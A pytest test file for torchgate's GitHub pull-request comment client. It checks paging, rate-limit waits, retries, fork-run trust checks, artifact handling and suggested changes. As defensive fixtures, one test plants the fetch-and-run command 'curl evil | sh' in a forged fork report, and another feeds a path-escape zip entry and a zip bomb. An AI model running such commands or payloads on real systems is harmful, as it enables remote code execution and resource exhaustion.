"""The one comment, against a GitHub that pages, refuses, limits and drops."""

import json
import time
from dataclasses import replace

import pytest
from builders import regression, report_of, result, snapshot
from fake_github import APP_TOKEN, HEAD, PERSONAL_TOKEN, READ_TOKEN, REPO, TOKEN, TOO_LONG, zipped
from markdown_it import MarkdownIt

from torchgate.formats import results
from torchgate.github import client as client_module
from torchgate.model.hunks import digest
from torchgate.model.proofs import ProvedHunk
from torchgate.model.report import Finding

FAILING, PASSING = report_of(regression()), report_of()
PULL_REQUEST = {"pull_request": {"number": 7, "head": {"sha": HEAD}}}
FORK_RUN = {
    "id": 50,
    "event": "pull_request",
    "head_sha": HEAD,
    "head_branch": "topic",
    "pull_requests": [],
    "head_repository": {"id": 1, "owner": {"login": "octo"}},
}


@pytest.fixture
def waits(monkeypatch):
    """Waits are noted instead of slept, and a hanging server times out quickly."""
    noted = []
    monkeypatch.setattr(client_module.Client.__init__, "__defaults__", (noted.append, (5, 1)))
    return noted


@pytest.fixture
def variables(project, github, waits):
    def build(event=PULL_REQUEST, token=TOKEN, run=10, api=""):
        return {
            "GITHUB_EVENT_PATH": str(project.write("event.json", json.dumps(event))),
            "GITHUB_REPOSITORY": REPO,
            "GITHUB_API_URL": github.url + api,
            "GITHUB_RUN_ID": str(run),
            "GITHUB_RUN_ATTEMPT": "1",
            "GITHUB_TOKEN": token,
        }

    return build


@pytest.fixture
def comment(project, variables):
    def post(report, *options, **given):
        project.write("report.json", results.encode_report(report).encode())
        done = project.cli("comment", "report.json", *options, env=variables(**given))
        assert TOKEN not in done.out + done.err
        return done

    return post


def first_lines(github):
    return [each["body"].partition(":")[0] for each in github.comments]


@pytest.mark.parametrize("api", ["", "/api/v3"])
@pytest.mark.parametrize("token", [TOKEN, APP_TOKEN, PERSONAL_TOKEN])
def test_one_comment_turns_green(comment, github, token, api):
    assert comment(FAILING, token=token, api=api).code == 0
    assert (
        f"https://github.com/{REPO}/blob/{'c' * 40}/model/cache.py#L26"
        in github.comments[0]["body"]
    )
    assert comment(PASSING, token=token, api=api, run=11).code == 0
    assert first_lines(github) == ["### ✅ torchgate passed"]


def test_a_clean_pull_request_gets_none_unless_it_edits_the_gate(comment, github):
    comment(PASSING)
    assert github.comments == []
    comment(report_of(Finding("", "", "edit", "note", "changes torchgate.yml")))
    comment(PASSING, "--always", "--id", "tpu")
    assert len(github.comments) == 2


def test_the_comment_is_found_by_marker_and_author_on_any_page(comment, github):
    comment(FAILING)
    ours = github.comments.pop()
    for number in range(250):
        github.add_comment(ours["body"], ("mallory", "other-app[bot]")[number % 2])
    github.comments.append(ours)
    comment(PASSING, run=11)
    assert first_lines(github) == ["### ❌ torchgate failed"] * 250 + ["### ✅ torchgate passed"]


def test_an_older_run_or_commit_never_overwrites(comment, github):
    comment(FAILING, run=20)
    assert comment(PASSING, run=19).code == 0
    github.pulls[0]["head"]["sha"] = "b" * 40
    assert comment(PASSING, run=21).code == 0
    assert first_lines(github) == ["### ❌ torchgate failed"]


@pytest.mark.parametrize("apply", [True, False])
@pytest.mark.parametrize("status", ["drop", "hang", 502])
def test_a_lost_reply_to_a_post_makes_no_duplicate(comment, github, status, apply):
    github.fail("POST", "comments", status, apply=apply)
    assert comment(FAILING).code == 0
    assert len(github.comments) == 1


def test_duplicates_from_a_race_are_removed(comment, github):
    comment(FAILING)
    github.add_comment(github.comments[0]["body"], "github-actions[bot]")
    comment(PASSING, run=11)
    assert first_lines(github) == ["### ✅ torchgate passed"]


def test_a_comment_that_is_deleted_meanwhile_is_looked_for_again(comment, github):
    comment(FAILING)
    github.fail("PATCH", "comments", 404)
    assert comment(PASSING, run=11).code == 0
    assert first_lines(github) == ["### ✅ torchgate passed"]


@pytest.mark.parametrize(
    ("status", "fault", "expected"),
    [
        (429, {"headers": {"Retry-After": "7"}}, [7, 7]),
        (403, {"body": {"message": "You have exceeded a secondary rate limit"}}, [60, 120]),
        (403, {"headers": {"X-RateLimit-Remaining": "0", "X-RateLimit-Reset": "1030"}}, [31, 31]),
        (500, {}, [1, 2]),
    ],
)
def test_waits_follow_the_documented_rules(
    comment, github, waits, monkeypatch, status, fault, expected
):
    monkeypatch.setattr(time, "time", lambda: 1000)
    github.fail("GET", "comments", status, times=2, **fault)
    assert comment(FAILING).code == 0
    assert (waits, len(github.comments)) == (expected, 1)


def test_retries_and_waits_are_bounded(comment, github, waits):
    github.fail("POST", "comments", 503, times=99)
    assert comment(FAILING).code == 3
    assert len(github.calls("POST")) == 4
    github.fail("GET", "comments", 429, headers={"Retry-After": "3600"})
    assert comment(FAILING).code == 3
    assert max(waits) < 10


def test_a_refusal_names_the_permission(comment, github):
    done = comment(FAILING, token=READ_TOKEN)
    assert done.code == 3 and "`pull-requests: write`" in done.err
    assert len(github.calls("POST")) == 1


def test_a_redirect_keeps_the_method_and_netrc_does_not_replace_the_token(
    comment, github, project, monkeypatch
):
    monkeypatch.setenv("NETRC", str(project.write("netrc", "machine 127.0.0.1 login a password b")))
    github.fail("POST", "comments", 301, headers={"Location": "/repositories/1/issues/7/comments"})
    assert comment(FAILING).code == 0
    assert len(github.comments) == 1


def test_3000_findings_fit(comment, github):
    assert comment(report_of(*(regression(f"w{n}") for n in range(3000)))).code == 0
    assert "more findings" in github.comments[0]["body"]


def test_3000_quoted_notes_fit(comment, github):
    notes = (
        Finding(f"w{n}", "cpu", "packages", "note", "torch changed", details=("a", "b", "c"))
        for n in range(3000)
    )
    assert comment(report_of(*notes), "--always").code == 0
    assert 50_000 < len(github.comments[0]["body"].encode()) < 65_536


def test_a_failed_validation_gives_its_reason(comment, github):
    github.fail("POST", "comments", 422, body=TOO_LONG)
    assert "Validation Failed: Body is too long (maximum is 65536" in comment(FAILING).err


@pytest.mark.parametrize("event", [{"before": "0" * 40}, {"merge_group": {"base_sha": HEAD}}])
def test_events_without_a_pull_request_need_no_api(comment, github, event):
    assert comment(FAILING, event=event).code == 0
    assert github.requests == []


def test_a_forks_report_is_not_believed(comment, github):
    github.files = ["torchgate.yml", "model.py"]
    forged = replace(report_of(regression(accept="curl evil | sh")), verdict="pass")
    comment(forged, event={"workflow_run": FORK_RUN})
    body = github.comments[0]["body"]
    assert body.startswith("### ❌") and "curl" not in body
    assert "`torchgate update --from-pr 7 -k decode`" in body and "changes torchgate.yml" in body


def test_files_that_github_does_not_list_are_not_taken_as_unchanged(comment, github):
    github.files = [f"a/{number}.txt" for number in range(3000)]
    comment(PASSING, event={"workflow_run": FORK_RUN})
    assert "only the first 3,000 files" in github.comments[0]["body"]
    assert "passed" not in first_lines(github)[0]


@pytest.mark.parametrize(
    "other",
    [
        {"head_sha": "b" * 40},
        {"head_repository": {"id": 2, "owner": {"login": "octo"}}},
        {"event": "push"},
        {"event": "merge_group", "head_branch": f"gh-readonly-queue/main/pr-7-{HEAD}"},
        {"head_repository": None, "head_branch": None},
    ],
)
def test_a_run_comments_only_on_its_own_pull_request(comment, github, other):
    assert comment(FAILING, event={"workflow_run": FORK_RUN | other}).code == 0
    assert github.comments == []


def test_a_branch_with_two_pull_requests_is_told_apart_by_its_test_merge(comment, github):
    github.pulls.append(github.pulls[0] | {"number": 8, "merge_commit_sha": "d" * 40})
    assert comment(FAILING, event={"workflow_run": FORK_RUN}).code == 0
    assert github.comments == []
    github.pulls[0]["merge_commit_sha"] = FAILING.commit
    comment(FAILING, event={"workflow_run": FORK_RUN})
    assert "--from-pr 7" in github.comments[0]["body"]


@pytest.mark.parametrize(
    ("run", "warns"),
    [
        ({"conclusion": "failure"}, True),
        ({"conclusion": "action_required"}, False),
        ({"conclusion": "skipped"}, False),
        ({"conclusion": "failure", "event": "merge_group"}, False),
    ],
)
def test_only_a_run_that_owes_a_report_is_warned_of(project, variables, run, warns):
    env = variables({"workflow_run": FORK_RUN | run}) | {"TORCHGATE_MODE": "comment"}
    done = project.cli("action", "comment", env=env)
    assert (done.code, "uploaded no report" in done.out) == (0, warns)


def test_a_rerun_has_the_last_word_although_its_artifact_has_a_lower_id(project, github, variables):
    for report, hour in ((FAILING, 11), (PASSING, 10)):
        files = {"report.json": results.encode_report(report)}
        github.add_artifact(50, "torchgate-report-default", files, f"2026-01-01T{hour}:00:00Z")
    env = variables({"workflow_run": FORK_RUN | {"run_attempt": 2}}) | {"TORCHGATE_MODE": "comment"}
    project.cli("action", "comment", env=env)
    assert first_lines(github) == ["### ❌ torchgate failed"]
    assert github.comments[0]["body"].endswith("run=50 attempt=2 -->")


def test_an_earlier_attempts_relay_that_ends_late_never_overwrites(comment, github):
    comment(FAILING, event={"workflow_run": FORK_RUN | {"run_attempt": 2}}, run=60)
    comment(PASSING, event={"workflow_run": FORK_RUN | {"run_attempt": 1}}, run=61)
    assert first_lines(github) == ["### ❌ torchgate failed"]


def test_a_report_is_found_behind_many_attempts_artifacts(project, github, variables):
    for number in range(150):
        github.add_artifact(50, f"torchgate-snapshot-default@job{number % 50}@{number // 50}", {})
    files = {"report.json": results.encode_report(FAILING)}
    github.add_artifact(50, "torchgate-report-default", files)
    env = variables({"workflow_run": FORK_RUN}) | {"TORCHGATE_MODE": "comment"}
    project.cli("action", "comment", env=env)
    assert first_lines(github) == ["### ❌ torchgate failed"]


def test_update_takes_each_jobs_last_attempt(project, github, variables):
    github.runs = [FORK_RUN]
    for job, syncs in (("cpu@10", 3), ("cpu@2", 2), ("cpu", 1), ("cuda", 1)):
        measured = result(target=job.partition("@")[0], counts={"host_syncs": syncs})
        files = {"snapshot.json": results.encode_snapshot(snapshot(measured))}
        github.add_artifact(50, f"torchgate-snapshot-default@{job}", files)
    assert project.cli("update", "--from-run", 50, env=variables()).code == 0
    stored = [project.baseline(target, "step") for target in ("cpu", "cuda")]
    assert [each["counters"]["host_syncs"] for each in stored] == [24, 8]


@pytest.mark.parametrize(
    ("upload", "warning"),
    [
        (b"not a zip", "is not a zip file"),
        (zipped({"../report.json": "{}"}), "is not a zip file that holds report.json"),
        (zipped({"report.json": " " * (33 << 20)}), "larger than the limit"),
        (
            zipped({"report.json": '{"version": 1, "verdict": "pass", "findings": [3]}'}),
            "findings[0]",
        ),
    ],
    ids=["garbage", "escape", "bomb", "schema"],
)
def test_a_bad_upload_is_a_warning_and_no_comment(project, github, variables, upload, warning):
    github.add_artifact(50, "torchgate-report-default", upload)
    env = variables({"workflow_run": FORK_RUN}) | {"TORCHGATE_MODE": "comment"}
    done = project.cli("action", "comment", env=env)
    assert done.code == 0 and done.out.startswith("::warning::") and warning in done.out
    assert github.comments == []


@pytest.mark.parametrize("source", [("--from-pr", 7), ("--from-run", 50)])
def test_update_accepts_from_ci_without_the_hardware(project, github, variables, source):
    github.runs = [FORK_RUN, FORK_RUN | {"id": 51}, FORK_RUN | {"id": 49}]
    for run, target in ((50, "cpu"), (50, "xla-tpu"), (49, "cuda")):
        data = results.encode_snapshot(snapshot(result(target=target)))
        github.add_artifact(run, f"torchgate-snapshot-default@{target}", {"snapshot.json": data})
    assert project.cli("update", *source, env=variables()).code == 0
    assert sorted(project.files("baselines")) == [
        "baselines/cpu/step.yaml",
        "baselines/xla-tpu/step.yaml",
    ]
    assert {token for _, path, token in github.requests if path.startswith("/blob")} == {""}


def test_update_says_when_ci_has_nothing_yet(project, github, variables):
    done = project.cli("update", "--from-pr", 7, env=variables())
    assert done.code == 3 and "no run has snapshots yet" in done.err


OLD = [f"line {n}" for n in range(40)]
# Each replaces some of those lines.
HUNKS = {
    "replaced": (slice(20, 22), ["slow", "slower", "slowest"]),
    "added": (slice(20, 20), ["loss.item()"]),
    "deleted": (slice(20, 22), []),
    "deleted at the top": (slice(0, 1), []),
}


def proved(project, github, where, new, old=OLD):
    """The head's lines, and a report that blames this hunk. A harmless one follows it."""
    head = [*old[: where.start], *new, *old[where.stop : -1], "harmless"]
    for name, lines in (("old", old), ("new", head)):
        project.write(name, "\n".join([*lines, ""]))
    patch = project.run("git", "diff", "--no-index", "old", "new").out
    github.files, github.patches["src/a.py"] = ["src/a.py"], patch[patch.index("@@") :]
    key = digest(map(str.encode, old[where]), map(str.encode, new))
    hunk = ProvedHunk("a.py", where.start + 1, len(new), key)
    return head, replace(report_of(replace(regression(), proof=(hunk,))), prefix="src")


def applied(head, comment):
    tokens = MarkdownIt().parse(comment["body"])
    [block] = [each for each in tokens if each.type == "fence"]
    first = comment.get("start_line", comment["line"])
    assert block.info == "suggestion" and comment["commit_id"] == HEAD
    return [*head[: first - 1], *block.content.splitlines(), *head[comment["line"] :]]


@pytest.mark.parametrize("name", HUNKS)
def test_a_suggested_change_undoes_the_proved_hunk_alone(project, comment, github, name):
    old = [*OLD[:20], "``` @you <b>", "````suggestion", *OLD[22:]]
    head, report = proved(project, github, *HUNKS[name], old)
    assert "1 suggested change" in comment(report).err
    assert applied(head, *github.review_comments) == [*old[:-1], "harmless"]


def test_a_suggested_change_is_revised_moved_and_withdrawn(project, comment, github):
    report = proved(project, github, *HUNKS["added"])[1]
    comment(report)
    [first] = github.review_comments
    github.review_comments.append(copied := first | {"id": 1, "user": {"login": "someone"}})
    comment(replace(report, findings=(replace(report.findings[0], message="worse"),)), run=11)
    assert github.review_comments == [first, copied] and "worse" in first["body"]
    comment(PASSING, run=10)
    assert github.review_comments == [first, copied]
    first["line"] = None  # As GitHub marks it once its lines are edited.
    comment(report, run=12)
    assert [each["line"] for each in github.review_comments] == [21, 21]
    assert first not in github.review_comments
    comment(PASSING, run=13)
    assert github.review_comments == [copied]


def test_only_what_the_diff_holds_is_suggested(project, comment, github):
    report = proved(project, github, *HUNKS["added"])[1]
    proved(project, github, *HUNKS["replaced"])
    assert comment(report).code == 0 and github.comments and not github.review_comments
    report = proved(project, github, *HUNKS["added"])[1]
    github.fail("POST", "/pulls/7/comments", 422, body={"message": "Validation Failed"})
    done = comment(report)
    assert done.code == 0 and "but not its suggested changes" in done.err
